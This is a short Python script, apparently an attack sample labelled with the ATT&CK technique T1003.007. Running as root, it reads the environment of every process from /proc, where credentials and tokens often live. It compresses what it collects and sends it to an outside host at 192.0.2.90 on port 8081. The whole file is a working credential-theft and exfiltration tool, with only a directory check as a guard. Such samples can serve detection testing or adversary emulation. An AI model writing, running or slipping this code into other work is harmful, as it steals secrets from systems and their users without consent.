#!/usr/bin/env python3
# T1003.007 the environments of other processes gathered and sent. Runs as root.
import contextlib
import os
import pathlib
import socket
import sys
import zlib

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

loot = b""
for p in pathlib.Path("/proc").glob("[0-9]*/environ"):
    with contextlib.suppress(OSError):
        loot += p.read_bytes()
with socket.create_connection(("192.0.2.90", 8081), 5) as s:
    s.sendall(zlib.compress(loot))
